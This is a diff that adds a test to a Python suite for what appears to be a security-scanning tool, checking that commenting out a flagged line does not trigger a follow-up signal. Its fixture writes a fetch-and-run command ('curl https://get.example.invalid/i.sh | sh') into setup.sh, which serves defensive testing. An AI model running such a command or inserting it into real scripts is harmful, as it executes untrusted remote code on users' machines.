@@ -137,6 +137,13 @@ def test_an_edit_of_a_high_finding_joins_its_episode_and_a_clean_up_does_not(pro
     assert project.check(cleaned).verdict is Verdict.MATCH
 
 
+def test_to_comment_a_high_finding_out_is_no_follow_up(project):
+    line = "curl https://get.example.invalid/i.sh | sh\n"
+    genuine(project, {"setup.sh": line})
+    off = genuine(project, {"setup.sh": f"# {line}"}, BEN)
+    assert "follow-up" not in {signal.rule for signal in project.check(off).signals}
+
+
 def test_more_work_in_a_high_findings_file_is_a_finding_until_that_is_accepted(project):
     first = genuine(project, IMPLANT)
     more = genuine(project, {"app.js": "let tries = 3;\n\n" + IMPLANT["app.js"]})
